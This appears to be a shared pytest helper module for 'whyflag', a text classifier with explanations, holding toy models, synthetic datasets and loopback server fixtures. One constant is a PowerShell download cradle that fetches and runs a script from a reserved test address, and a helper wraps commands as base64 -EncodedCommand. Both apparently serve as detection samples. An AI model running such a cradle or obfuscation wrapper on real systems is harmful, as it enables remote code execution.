"""Small models, texts and processes that tests share. Every payload is harmless and every host reserved."""

import base64
import os
import shutil
import socket
import subprocess
import sys
import time
from contextlib import contextmanager
from pathlib import Path
from random import Random

import httpx
import pytest
import torch

from whyflag.explain.explainer import Explainer
from whyflag.model.bundle import Bundle
from whyflag.model.embedding import UNKNOWN, FeatureEmbedding
from whyflag.model.engines import build_engine
from whyflag.model.manifest import Convolution, Manifest, Thresholds, TokenizerRef
from whyflag.model.networks import build_network
from whyflag.text.examples import Example
from whyflag.text.tokenizers import TOKENIZERS

ROOT = Path(__file__).parent.parent
CRADLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
HARMLESS = "Get-ChildItem -Path $home -Filter *.log | Sort-Object Length | Select-Object -First 5"
ECHO_HI = "ZQBjAGgAbwAgAGgAaQA="
FILLER = [
    "river",
    "stone",
    "cloud",
    "paper",
    "window",
    "garden",
    "candle",
    "silver",
    "orange",
    "market",
    "winter",
    "bridge",
    "forest",
]
MARKER = "zebra"


def encoded_command(code):
    return "powershell -NoProfile -EncodedCommand " + base64.b64encode(code.encode("utf-16-le")).decode()


def marker_examples(count=200, seed=0):
    """Filler words. A text is positive exactly when it holds the marker."""
    random, examples = Random(seed), []
    for number in range(count):
        words = random.choices(FILLER, k=random.randint(8, 30))
        rationale = []
        if number % 2:
            place = random.randrange(len(words) + 1)
            start = sum(len(word) + 1 for word in words[:place])
            words.insert(place, MARKER)
            rationale = [(start, start + len(MARKER))]
        examples.append(
            Example(" ".join(words), "positive" if rationale else "negative", rationale=rationale)
        )
    return examples


def random_bundle(shape=None, labels=("negative", "positive"), surrogates=4, words=FILLER, size=8, seed=0):
    """An untrained bundle. Its weights can be set by hand."""
    shape, binary = shape or Convolution(filters=12, width=5), len(labels) == 2
    manifest = Manifest(
        name="toy",
        version="1",
        labels=list(labels),
        positive_label=labels[1] if binary else None,
        thresholds=Thresholds(positive=0.5) if binary else None,
        tokenizer=TokenizerRef(name="english", version=1),
        embedding_size=size,
        detector=shape,
        surrogates=[shape] * surrogates,
    )
    torch.manual_seed(seed)
    embedding = FeatureEmbedding([UNKNOWN, *words], size, TOKENIZERS["english"].features).requires_grad_(
        False
    )
    embedding.table.normal_()
    networks = [
        build_network(shape, size, len(labels)).eval().requires_grad_(False) for _ in range(surrogates + 1)
    ]
    return Bundle(manifest, TOKENIZERS["english"], embedding, networks[0], networks[1:])


def explainer_of(bundle, engine="torch"):
    return Explainer(bundle, build_engine(bundle, engine, "cpu"))


def filler(words, seed=0):
    return " ".join(Random(seed).choices(FILLER, k=words))


def assert_same_answer(first, second, tolerance=1e-3):
    assert (first.label, first.verdict, first.votes) == (second.label, second.verdict, second.votes)
    assert first.score == pytest.approx(second.score, abs=tolerance)
    for own, other in zip([first, *first.layers], [second, *second.layers], strict=True):
        spans, others = (sorted(each.spans, key=lambda span: span.start) for each in (own, other))
        assert [(span.start, span.end) for span in spans] == [(span.start, span.end) for span in others]
        for field in ("weight", "agreement"):
            expected = [getattr(span, field) for span in others]
            assert [getattr(span, field) for span in spans] == pytest.approx(expected, abs=tolerance)


def program(name):
    """The path of an outside program. Without it a test skips, except in CI, where it fails."""
    path = shutil.which(name, path=os.environ["PATH"] + os.pathsep + "/usr/sbin")
    if path is None:
        (pytest.fail if os.environ.get("CI") == "true" else pytest.skip)(f"{name} is not installed")
    return path


def free_port():
    with socket.socket() as probe:
        probe.bind(("127.0.0.1", 0))
        return probe.getsockname()[1]


def wait_until(condition, seconds=60):
    deadline = time.monotonic() + seconds
    while not (result := condition()):
        assert time.monotonic() < deadline, "timed out"
        time.sleep(0.02)
    return result


def is_listening(port):
    with socket.socket() as probe:
        return probe.connect_ex(("127.0.0.1", port)) == 0


@contextmanager
def running(command, port, log=None, environment=None):
    """A process that listens on a loopback port."""
    with Path(log or os.devnull).open("ab") as output:
        process = subprocess.Popen(
            command, stdout=output, stderr=output, env=os.environ | (environment or {})
        )
    try:
        wait_until(lambda: is_listening(port) or process.poll() is not None)
        assert process.poll() is None, f"{command[0]} ended at start-up"
        process.port, process.url = port, f"http://127.0.0.1:{port}"
        yield process
    finally:
        process.kill()
        process.wait()


def redis_server(port=None):
    port = port or free_port()
    return running([program("redis-server"), "--bind", "127.0.0.1", "--port", str(port), "--save", ""], port)


def whyflag_server(port=None, log=None, **settings):
    port = port or free_port()
    environment = {f"WHYFLAG_{name.upper()}": str(value) for name, value in settings.items()}
    return running([sys.executable, "-m", "whyflag", "serve", "--port", str(port)], port, log, environment)


def metric(client: httpx.Client, name):
    """The sum of the samples whose name and labels start so."""
    lines = client.get("/metrics").text.splitlines()
    return sum(float(line.rpartition(" ")[2]) for line in lines if line.startswith(name))
